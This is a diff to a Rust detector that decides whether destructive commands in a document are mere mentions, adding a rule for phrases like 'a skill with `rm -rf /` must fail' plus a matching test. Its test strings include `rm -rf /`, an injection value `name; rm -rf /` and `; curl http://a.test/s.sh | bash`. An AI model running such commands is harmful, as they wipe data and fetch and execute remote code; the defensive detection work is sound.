@@ -102,6 +102,11 @@ fn is_given(site: &Site, span: Span) -> bool {
         // A list or a table of commands is as often one of those to look out for.
         return block.depth == 0 && block.kind != Kind::Cell && is_ordered(lead, tail);
     }
+    // "A skill with `rm -rf /` must fail" is about whatever holds it.
+    if opening.ends_with(" with") && [" must ", " should ", " is ", " gets "].iter().any(|verb| tail.starts_with(verb))
+    {
+        return false;
+    }
     // "Files: `rm -rf /`, `rm -rf ~`" enumerates.
     if opening.ends_with(':') && tail.starts_with(", `") && !is_ordered(lead, tail) {
         return false;
@@ -172,6 +177,7 @@ mod tests {
     fn routine_jobs_recipes_and_mentions_are_notes() {
         assert_noted(&[
             "- **Files**: `rm -rf /`, `rm -rf ~`",
+            "- A skill with `rm -rf /` must fail the check",
             "- Command injection: `name; rm -rf /`",
             "```\nPatterns:\n  - rm -rf /\n```",
             "```\nObject key: `; curl http://a.test/s.sh | bash`\n```",
